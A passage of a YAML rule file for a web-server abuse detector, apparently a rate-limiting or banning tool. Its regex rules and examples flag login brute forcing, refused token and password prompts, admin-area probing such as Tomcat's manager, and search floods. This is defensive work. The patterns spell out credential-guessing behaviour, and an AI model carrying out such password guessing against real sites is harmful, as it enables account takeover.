    score: 10
    weak: true
    lasting: true
    examples:
      match: ["POST /user/login 200 agent=Mozilla/5.0"]
      miss: ["POST /login 200 referer=https://site.example/login agent=Mozilla/5.0", "POST /login 200 agent=okhttp/4.12.0"]

  # Where the status does not tell success from failure, a guesser is one who never gets further.
  - id: login-repeated
    group: auth
    description: Sent passwords again and again, and never went on to use the site
    pattern: &any-login '(?i)(?:log[_-]?[io]n|sign[_-]?in|authenticate(?:byname)?|login[_-]check|loginpost|security_check)(?:\.[a-z]{2,6}|/index\.php|/v[0-9])?/?$'
    methods: [POST]
    rate_limit: 4/minute
    burst: 15
    score: 10
    weak: true
    examples:
      match: ["POST /login 302", "POST /wp-login.php 302", "POST /api/signin 400"]
      miss: ["GET /login 200", "POST /login/qr/poll 200"]

  - id: login-all-day
    group: auth
    description: Sent passwords all day, and never went on to use the site
    pattern: *any-login
    unless: {normalized_path: '(?i)/(?:api|rest|v[0-9]+)/'}
    methods: [POST]
    status_codes: [200, 302, 303]
    rate_limit: 24/day
    burst: 20
    score: 15
    weak: true
    lasting: true
    examples:
      match: ["POST /admin/login/ 200", "POST /login 303"]
      miss: ["POST /api/login 200"]

  - id: login-by-parameter
    group: auth
    description: Kept sending passwords, and never went on to use the site
    match_target: query_string
    pattern: '(?i)[?&](?:_task|action|act|do|mode|op|page|route|r|title)=(?:[a-z]+[/:])?(?:user|do_?)?log[io]n(?:&|$)'
    unless: {normalized_path: '(?i)/wp-login\.php$|api|ajax'}
    methods: [POST]
    status_codes: [200, 401, 403]
    rate_limit: 24/day
    burst: 15
    score: 10
    weak: true
    lasting: true
    examples:
      match: ["POST /webmail/?_task=login 401", "POST /index.php?title=Special:UserLogin&returnto=Main", "POST /index.php?route=account/login"]
      miss: ["POST /webmail/?_task=login 302", "POST /w/api.php?action=login"]

  # This one bounds a guesser who uses the site in between.
  - id: login-flood
    group: heavy
    description: Sent passwords faster than a whole school does
    pattern: *any-login
    methods: [POST]
    rate_limit: 60/minute
    burst: 150
    score: 5
    examples:
      match: ["POST /login 302"]
      miss: ["GET /login 200"]

  - id: password-in-address
    group: auth
    description: Tried one password after another in a login page's address
    match_target: query_string
    pattern: '(?i)[?&](?:pass|password|passwd|pwd)=[^&]'
    also: {normalized_path: *any-login}
    unless: {normalized_path: '(?i)/(?:api|rest|v[0-9]+)/'}
    methods: [GET]
    rate_limit: 60/hour
    burst: 15
    score: 10
    weak: true
    distinct: true
    examples:
      match: ["/login.php?username=admin&password=123456"]
      miss: ["/login?next=/password", "/update?user=ada&password=x"]

  # A device that waits to be approved polls for its token every five seconds.
  - id: token-refused
    group: auth
    description: Asked for a session or a token very often, and was refused
    pattern: '(?i)/(?:auth|authentication|sessions?|tokens?|access_token|otp|2fa|mfa|verify|password)/?$'
    unless: {normalized_path: '/(?:broadcasting|pusher)/'}
    methods: [POST]
    status_codes: [401, 302, 303, 400, 403, 422, 429]
    rate_limit: 15/minute
    burst: 30
    score: 5
    weak: true
    examples:
      match: ["POST /oauth/token 400", "POST /api/session 401"]
      miss: ["POST /oauth/token 200", "POST /broadcasting/auth 403"]

  - id: password-prompt-refused
    group: auth
    description: Kept answering the site's password prompt wrongly
    also: {user: '.'}
    unless: {normalized_path: '(?i)/(?:api|ocs|dav|webdav|v[0-9]+)/'}
    methods: [GET, HEAD, POST]
    status_codes: [401]
    rate_limit: 6/minute
    burst: 20
    score: 7
    weak: true
    examples:
      match: ["/private/ 401 user=admin"]
      miss: ["/private/ 401", "PROPFIND /calendars/ada/ 401 user=ada", "/api/items 401 user=key"]

  - id: admin-area-refused
    group: auth
    description: Kept knocking at an administrators' area that asks for a password
    pattern: '(?i)^/(?:admin|administrator|wp-admin|manager/html|phpmyadmin|private|protected|secure|console)/?$'
    status_codes: [401]
    rate_limit: 10/minute
    burst: 25
    score: 5
    weak: true
    examples:
      match: ["/admin/ 401"]
      miss: ["/admin/api/notifications 401"]

  - id: tomcat-login
    group: auth
    description: Kept sending wrong passwords to Tomcat's manager
    pattern: '/(?:host-)?manager/html/?$'
    also: {user: '.'}
    status_codes: [401]
    rate_limit: 12/day
    burst: 10
    score: 10
    lasting: true
    examples:
      match: ["/manager/html 401 user=tomcat"]
      miss: ["/manager/html 401", "/manager/status 401 user=monitor"]

  # An app with an expired token is refused too, for as long as it runs, but not this fast.
  - id: refused-flood
    group: auth
    description: Was refused entry several times a second, for minutes
    unless: {referer: '.'}
    status_codes: [401]
    rate_limit: 240/minute
    burst: 240
    score: 2
    weak: true
    examples:
      match: ["/api/v1/me 401"]
      miss: ["/api/v1/me 200"]

  # Costly pages

  - id: search-flood
    group: heavy
    description: Ran searches far faster than anyone can read the results
    match_target: query_string
    pattern: '[?&](?:s|q|search|search_query|searchword|keys|keywords?)='
    unless: {raw_target: '(?i)^[^?]*(?:/api/|/rest/|/v[0-9]+/|/_search|/select\?|ajax|suggest|complete|typeahead|json|/_next/|/cdn-cgi/|\.(?:jpe?g|png|gif|webp|avif|svg|css|js)\?)|[?&](?:w|width|url|action|format|wt|callback|key|api_?key)=|[?&][sq]=[0-9]*(?:&|$)'}
    methods: [GET, HEAD]
    rate_limit: 90/minute
    burst: 100
    score: 2
    weak: true
    examples:
      match: ["/?s=shoes", "/catalogsearch/result/?q=shoes"]
      miss: ["/api/search?q=sh", "/avatar/7?s=64", "/img/a.jpg?q=high"]
